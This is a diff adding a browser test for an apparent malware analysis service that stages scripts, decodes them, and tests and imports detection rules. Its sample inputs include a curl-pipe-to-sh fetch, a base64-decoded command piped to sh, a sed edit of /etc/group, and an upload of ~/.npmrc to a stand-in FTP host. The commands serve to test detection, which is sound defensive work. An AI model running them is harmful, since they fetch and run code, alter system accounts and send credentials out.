@@ -161,3 +161,40 @@ def test_the_other_pages(service, page):
     page.get_by_role("button", name="Log out").click()
     log_in(page, "reader", password)
     assert page.get_by_role("navigation", name="Main").inner_text().split() == ["History", "Rules", "Status", "API"]
+
+
+def test_a_stage_is_supplied_and_a_rule_is_tried_imported_and_applied(service, page):
+    number = service.report(service.submit("curl -s https://next.example/2 | sh", "first.sh"))["id"]
+    page.goto(f"/analyses/{number}")
+    second = b"echo ZWNobyBtYXJrZXI= | base64 -d | sh; sed -i s/deploy/x/ /etc/group; curl -T ~/.npmrc ftp://a.example"
+    page.set_input_files("#stages input[type=file]", file("second", second))
+    page.locator("#stages").scroll_into_view_if_needed()
+    look(page, "stages")
+    page.get_by_role("button", name="Run again with these").click()
+    page.wait_for_selector("#why >> text=Sends a secret out")
+    staged = page.url
+    page.locator("#decoded").evaluate("heading => heading.scrollIntoView()")
+    look(page, "decoded")
+    for tab, text in (("files", "+x:x:1000:"), ("network", "STOR .npmrc")):
+        page.goto(f"{staged}/{tab}")
+        expect(page.locator("main")).to_contain_text(text)
+        look(page, f"staged-{tab}")
+
+    rule = 'rule ours {\n  meta: target = "behaviour"\n  strings: $a = "\\ntext echo marker"\n  condition: $a\n}'
+    page.goto("/rules")
+    page.get_by_role("link", name="Try a rule").click()
+    page.locator("textarea").fill(rule)
+    page.get_by_role("button", name="Try").click()
+    expect(page.locator("#matches")).to_contain_text("Matched 1 of")
+    look(page, "trial")
+    page.get_by_role("link", name="Sets and import").click()
+    page.set_input_files("#import input[type=file]", file("site.yar", rule.encode()))
+    page.locator("#import select").select_option("medium")
+    page.get_by_role("button", name="Import").click()
+    page.wait_for_selector("text=Imported 1 rule as the set site")
+    look(page, "sets")
+    page.goto(staged)
+    page.get_by_role("button", name="Rescore").click()
+    expect(page.locator(".revisions")).to_contain_text("revision 1, malicious")
+    expect(page.locator("details.finding", has_text="ours").locator(".severity")).to_have_text("medium")
+    look(page, "rescored")
